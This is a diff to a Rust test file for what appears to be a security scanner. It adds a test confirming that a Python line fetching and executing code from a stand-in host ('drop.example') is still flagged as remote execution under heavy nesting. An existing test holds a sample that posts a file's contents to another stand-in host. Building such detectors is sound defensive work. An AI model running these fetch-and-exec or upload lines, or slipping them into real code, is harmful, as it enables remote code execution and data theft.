@@ -73,7 +73,7 @@ fn severity_of(rule: &str, report: &Report) -> Option<Severity> {
 #[test]
 fn every_pattern_compiles() {
     for source in book().matcher().sources() {
-        regex::bytes::RegexBuilder::new(source)
+        regex::bytes::RegexBuilder::new(&source)
             .unicode(false)
             .build()
             .unwrap();
@@ -323,6 +323,21 @@ fn a_findings_id_follows_its_text_and_not_its_line() {
     let script = "url = 'https://one.example/'\npost(url, data=open(p))\n";
     assert_eq!(id(script), id(&format!("import os\n\n{script}")));
     assert_ne!(id(script), id(&script.replace("one", "two")));
+}
+
+#[test]
+fn python_that_is_broken_or_absurdly_nested_is_still_scanned() {
+    let threat = "exec(urlopen('https://drop.example/a').read())\n";
+    let padding = ["(", "-", "a+", "f\"{", "lambda a, b:", "'''"];
+    for (piece, count) in padding
+        .iter()
+        .flat_map(|piece| [(piece, 301), (piece, 15_001)])
+    {
+        let script = format!("x = {}\n{threat}", piece.repeat(count));
+        let report = scan_files(&[("a.py", &script)]);
+        let is_found = |finding: &Finding| finding.family.as_deref() == Some("remote-execution");
+        assert!(report.findings.iter().any(is_found), "{count} of {piece}");
+    }
 }
 
 proptest::proptest! {
